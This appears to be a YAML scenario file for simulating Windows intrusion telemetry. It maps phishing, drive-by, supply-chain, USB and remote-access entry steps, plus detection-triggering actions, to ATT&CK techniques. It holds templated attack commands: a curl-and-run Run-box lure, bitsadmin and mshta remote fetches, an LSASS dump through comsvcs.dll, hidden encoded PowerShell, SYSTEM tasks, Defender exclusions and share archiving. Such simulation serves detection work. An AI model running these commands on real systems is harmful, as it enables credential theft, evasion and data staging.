# Ways into a Windows network, and the steps that raise the alerts of its storylines.
format: 1
steps:
  mail-with-document:
    technique: T1566.001
    cast: {sender: outside}
    let: {lure: <paper>.docm}
    events:
      - {mail: '<Overdue invoice|Signed copy|Revised terms> <number>', sender: '<billing|accounts|office>@<sender>', file: <lure>,
         checks: spf=softfail dkim=none dmarc=none}
    says:
      - A message from <sender>, which had never written before, brought <user> the file <lure>.
      - <user> received <lure> by mail from an unknown sender at <sender>.
  open-document:
    technique: T1204.002
    also: [T1059.005, T1105]
    cast: {stage: outside}
    let: {lure: <paper>.docm, implant: '<home>\AppData\Roaming\<name>.exe'}
    keeps: [lure]
    events:
      - {create: '<home>\AppData\Local\Temp\<lure>', by: OUTLOOK.EXE}
      - {http: 'https://<stage>/<hex>/t.dat', by: WINWORD.EXE, purpose: download, received: 400000, wait: 20}
      - {create: <implant>, by: WINWORD.EXE}
      - {start: '<implant> "<lure>"', by: WINWORD.EXE}
    tool: {program: <implant>}
    says:
      - <user> opened <lure> on <host>, and Word fetched and started <implant.file>.
      - Seconds after <lure> was opened on <host>, Word wrote <implant> and ran it.
  tainted-site:
    technique: T1189
    cast: {stage: outside, visited: familiar}
    let: {lure: Update_<number>.js}
    events:
      - visit: https://<visited>/news/<word>
      - {http: 'https://<stage>/get/<lure>', by: chrome.exe, purpose: download}
      - {create: '<home>\Downloads\<lure>', by: chrome.exe}
    says:
      - A page that <user> often visits sent the browser on to <stage>, which served <lure>.
      - While <user> was browsing, <lure> arrived from <stage> without being asked for.
  run-fake-update:
    technique: T1059.007
    also: [T1204.002]
    cast: {server: outside}
    let: {lure: Update_<number>.js}
    keeps: [lure]
    events:
      - start: wscript.exe "<home>\Downloads\<lure>"
      - {http: 'https://<server>/report', method: POST, purpose: command-and-control, received: 2000, times: 2, wait: 15}
    tool: {program: <lure>}
    says:
      - <user> started <lure>, taking it for a browser update, and it began to call <server>.
      - On <host>, wscript.exe ran <lure> and posted twice to <server>.
  bought-advert:
    technique: T1189
    also: [T1204.001]
    cast: {stage: outside, visited: familiar}
    events:
      - visit: https://<visited>/search?q=pdf+converter
      - {visit: 'https://<stage>/verify?utm_medium=cpc&ad=<number>', purpose: phishing}
    says:
      - A sponsored search result led the browser of <user> to a page at <stage>.
      - <user> reached <stage> through a paid listing that imitated a well-known converter.
  paste-command:
    technique: T1204.004
    also: [T1059.003]
    cast: {stage: outside}
    keeps: [stage]
    let: {script: '<home>\AppData\Local\Temp\<name>.bat'}
    events:
      - {registry: 'HKCU\Software\Microsoft\Windows\CurrentVersion\Explorer\RunMRU\a',
         value: 'cmd.exe /c curl.exe -so <script> https://<stage>/v && <script> & rem I am not a robot\1'}
      - start: cmd.exe /c curl.exe -so <script> https://<stage>/v && <script> & rem I am not a robot
      - run: curl.exe -so <script> https://<stage>/v
      - {http: 'https://<stage>/v', purpose: download, received: 3000}
      - create: <script>
    says:
      - Told by a page to prove being human, <user> put a ready-made line into the Run box, which fetched <script.file>.
      - The Run box on <host> was given a line that ended in "I am not a robot" and fetched a script from <stage>.
  desktop-passwords-tried:
    technique: T1110.001
    cast: {probe: outside}
    events:
      - {logon: network, result: failure, from: <probe.address>, package: NTLM, times: 14}
    credentials: {guessing: <user>}
    says:
      - <host> refused a long run of passwords for <user>, all from <probe.address>.
      - From <probe.address>, wrong passwords for <user> reached <host> every second or two.
  desktop-from-outside:
    technique: T1133
    also: [T1078.002, T1021.001]
    cast: {probe: outside}
    keeps: [probe]
    events:
      - {logon: remote, from: <probe.address>}
      - start: cmd.exe /k title <hex>
    says:
      - <user> logged on to the desktop of <host> straight from <probe.address>, which its owner denies.
      - A desktop session on <host> was opened from the internet, at <probe.address>, as <user>.
  probe-for-flaws:
    technique: T1595.002
    cast: {probe: outside}
    events:
      - {request: '/<admin|console|manager|actuator|setup|cgi-bin>/<status|version|env|login|test>', from: <probe.address>,
         status: 404, purpose: scan, agent: Mozilla/5.0 zgrab/0.x, times: 9}
      - {request: /api/version, agent: Mozilla/5.0 zgrab/0.x}
    says:
      - <probe.address> asked <host> for many consoles and version pages within seconds.
      - A tool at <probe.address> went through well-known weak paths on <host> until it found the version.
  break-into-iis:
    technique: T1190
    exploit: true
    cast: {probe: outside}
    keeps: [probe]
    let: {implant: <name>.exe}
    events:
      - {request: '/api/import?file=<implant>', method: POST, from: <probe.address>, status: 500, agent: python-requests/2.31.0}
      - {create: 'C:\Windows\Temp\<implant>', by: w3wp.exe, as: apppool}
      - {run: 'cmd.exe /c C:\Windows\Temp\<implant>', by: w3wp.exe}
      - {start: 'C:\Windows\Temp\<implant>', by: last}
    tool: {program: <implant>}
    says:
      - A crafted request from <probe.address> made the site on <host> write and start <implant>.
      - The site on <host> answered <probe.address> with an error, and then its worker ran <implant>.
  planted-at-vendor:
    technique: T1195.002
    also: [T1105]
    cast: {vendor: familiar}
    let: {package: ledgerline-<number>.msi}
    events:
      - {http: 'https://<vendor>/updates/<package>', by: vendor-updater, purpose: download, received: 9000000}
      - {create: 'C:\ProgramData\LedgerLine\<package>', by: vendor-updater}
    says:
      - The accounting product's updater on <host> took <package> from the supplier's own server, <vendor>. The supplier never built it.
      - <package>, which is not among the real releases, reached <host> from <vendor> by the usual update channel.
  install-tainted-update:
    technique: T1195.002
    cast: {server: outside}
    let: {package: ledgerline-<number>.msi, implant: 'C:\ProgramData\LedgerLine\<name>.exe'}
    keeps: [package]
    events:
      - {run: 'msiexec.exe /i C:\ProgramData\LedgerLine\<package> /qn', by: vendor-updater}
      - create: <implant>
      - {start: <implant>, by: last}
      - {resolve: <blob>.<server>, purpose: command-and-control, times: 3, wait: 10}
    tool: {program: <implant>}
    says:
      - The accounting product's own updater installed <package> on <host>, and with it <implant.file>, which called <server>.
      - A routine update on <host> carried <implant.file>, which is no part of the product and looked up names under <server>.
  through-provider:
    technique: T1072
    also: [T1199, T1105]
    cast: {stage: outside}
    let: {implant: 'C:\Users\Public\<name>.exe'}
    events:
      - {http: 'http://<stage.address>/<hex>.bin', by: provider-agent, purpose: download, received: 700000}
      - {create: <implant>, by: provider-agent}
      - {start: <implant>, by: provider-agent}
    tool: {program: <implant>}
    says:
      - The agent of the outside IT provider fetched <implant.file> from <stage.address> and ran it on <host>. The provider sent no such job.
      - Someone with the IT provider's console had its agent on <host> start <implant>.
  flood-then-call:
    technique: T1684.001
    also: [T1667, T1566.004]
    cast: {sender: outside}
    let: {code: <number>}
    events:
      - {mail: 'Confirm your subscription', sender: 'news@<anywhere>', times: 8}
      - {mail: 'IT support: as agreed on the phone, your session code is <code>', sender: 'helpdesk@<sender>', checks: spf=none dkim=none dmarc=none}
    says:
      - After a burst of junk mail, someone at <sender> who claimed to be from IT sent <user> a code.
      - A supposed help desk at <sender>, which is not the firm's, sent <user> a session code.
  stranger-takes-screen:
    technique: T1219.002
    also: [T1204.002]
    cast: {server: outside}
    let: {code: <number>, viewer: '<home>\Downloads\<Name>Viewer.exe'}
    keeps: [code]
    events:
      - {http: 'https://<server>/join/<code>', by: chrome.exe, purpose: download, received: 5000000}
      - {create: <viewer>, by: chrome.exe}
      - start: <viewer> --join <code> --unattended
      - {connect: <server>, port: 8041, purpose: command-and-control, sent: 9000000}
    tool: {program: <viewer>}
    says:
      - <user> started <viewer.file>, which is not the firm's support program, and it gave the screen to <server>.
      - <viewer.file> on <host> let someone at <server> use the mouse and keyboard.
  infected-stick:
    technique: T1091
    also: [T1204.002]
    let: {implant: <name>.exe}
    events:
      - {security: 6416, ClassName: DiskDrive, DeviceDescription: USB Flash Disk, DeviceId: 'USBSTOR\Disk&Ven_Generic\<hex>'}
      - {run: 'cmd.exe /q /c E:\RECYCLER\<implant>', wait: 25}
      - {start: 'E:\RECYCLER\<implant>', by: last}
      - create: <home>\AppData\Roaming\<implant>
    tool: {program: <implant>}
    says:
      - A memory stick was put into <host>, and a shortcut on it started <implant>, which copied itself to the disk.
      - <implant> ran on <host> from drive E:, moments after that drive appeared.

  encoded-script:
    technique: T1059.001
    also: [T1027.010, T1564.003]
    alert: {rule: hidden-encoded-command}
    events:
      - run: powershell.exe -Sta -Nop -Window Hidden -EncodedCommand <encoded>
    evasion: {obfuscate: powershell.exe, hide: powershell.exe}
    says:
      - On <host>, powershell.exe was given its orders as Base64 and showed no window.
      - <shell> started powershell.exe on <host> with an unreadable argument and out of sight.
  background-transfer:
    technique: T1197
    also: [T1105]
    alert: {rule: bitsadmin-fetch}
    cast: {mirror: outside}
    let: {fetched: 'C:\ProgramData\<name>.dll'}
    events:
      - run: bitsadmin.exe /transfer <word> /priority foreground https://<mirror>/pkg/<hex> <fetched>
      - {http: 'https://<mirror>/pkg/', by: bits, purpose: download, received: 800000}
      - {create: <fetched>, by: bits}
    says:
      - bitsadmin.exe had Windows' own transfer service bring <fetched.file> to <host> from <mirror>.
      - A transfer queued on <host> saved <fetched> from <mirror>.
  remote-html-application:
    technique: T1218.005
    alert: {rule: mshta-remote-page}
    cast: {mirror: outside}
    let: {page: 'https://<mirror>/<word>/setup.hta'}
    events:
      - run: mshta.exe <page>
      - {http: <page>, purpose: download}
    evasion: {proxy-execution: mshta.exe}
    says:
      - The signed Windows program mshta.exe ran a page from <mirror> on <host>.
      - On <host>, code from <mirror> ran inside mshta.exe.
  dump-with-comsvcs:
    technique: T1003.001
    also: [T1218.011]
    alert: {rule: lsass-written-to-file}
    let: {dump: 'C:\Windows\Temp\lsass_<number>.dmp'}
    events:
      - run: rundll32.exe C:\Windows\System32\comsvcs.dll, MiniDump <lsass> <dump> full
      - {access: lsass.exe, rights: '0x1fffff', through: dbgcore.dll}
      - create: <dump>
    credentials: {memory-dump: lsass.exe}
    evasion: {proxy-execution: rundll32.exe}
    says:
      - On <host>, rundll32.exe opened lsass.exe with full rights and wrote <dump>.
      - All that lsass.exe held on <host> was saved to <dump.file>.
  who-am-i:
    technique: T1033
    also: [T1069.001]
    alert: {rule: own-groups-listed}
    events:
      - run: whoami.exe /groups
      - run: whoami.exe /priv
    says:
      - whoami.exe was run twice on <host>, for groups and for privileges.
      - Someone on <host> checked which account they were and what it could do.
  task-at-start:
    technique: T1053.005
    alert: {rule: task-as-system}
    let: {task: <Name>Sync, script: 'C:\ProgramData\<name>.cmd'}
    events:
      - run: schtasks.exe /Create /TN <task> /SC ONSTART /RU SYSTEM /TR "cmd /c <script>" /F
      - {security: 4698, TaskName: '\<task>', TaskContent: 'cmd /c <script>'}
    escalation: {service-or-task: system}
    persistence: <task>
    says:
      - <host> was set to run <script.file> with the machine's own rights at every start, under the name <task>.
      - schtasks.exe registered <task> on <host>, to start <script> at boot.
  exclude-folder:
    technique: T1685
    alert: {rule: antivirus-exclusion}
    let: {folder: 'C:\ProgramData\<Name>'}
    events:
      - run: powershell.exe -Command Add-MpPreference -ExclusionPath <folder>
      - {registry: 'HKLM\SOFTWARE\Microsoft\Windows Defender\Exclusions\Paths\<folder>', value: DWORD (0x00000000), by: MsMpEng.exe}
    evasion: {disable-defence: Windows Defender}
    says:
      - Windows Defender on <host> was told to ignore <folder>.
      - From then on, nothing in <folder> on <host> was checked by Windows Defender.
  list-directory:
    technique: T1087.002
    alert: {rule: adfind-people}
    let: {listing: 'C:\Users\Public\<name>.txt'}
    events:
      - run: cmd.exe /c C:\ProgramData\AdFind.exe -f objectcategory=person > <listing>
      - {run: 'C:\ProgramData\AdFind.exe -f objectcategory=person', by: last}
      - {connect: <dc>, port: 389, received: 900000}
      - create: <listing>
    tool: {program: AdFind.exe, name: AdFind}
    says:
      - AdFind.exe asked <dc> for every person in the directory, and the answer went to <listing>.
      - A list of all the directory's users was saved on <host> as <listing.file>.
  start-at-logon:
    technique: T1547.001
    alert: {rule: logon-entry-in-profile}
    let: {entry: <Name>, program: '<home>\AppData\Roaming\<name>.exe'}
    events:
      - run: reg.exe add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v <entry> /d <program> /f
      - {registry: 'HKCU\Software\Microsoft\Windows\CurrentVersion\Run\<entry>', value: <program>}
    persistence: <entry>
    says:
      - A value named <entry> now starts <program.file> on <host> at each logon.
      - reg.exe on <host> arranged for <program> to start with the desktop.
  pack-with-password:
    technique: T1560.001
    also: [T1039]
    alert: {rule: share-packed-with-password}
    let: {archive: 'C:\Users\Public\<name>.7z', share: '\\<files>\<Finance|Legal|Projects|Sales|Research>'}
    events:
      - run: 7z.exe a -p -mhe=on <archive> <share>
      - {connect: <files>, port: 445, received: 600000000}
      - {read: '<share>\<paper>.xlsx', times: 2}
      - create: <archive>
    says:
      - 7z.exe on <host> put <share> into <archive.file> under a password.
      - The contents of <share> were compressed and locked on <host> as <archive>.
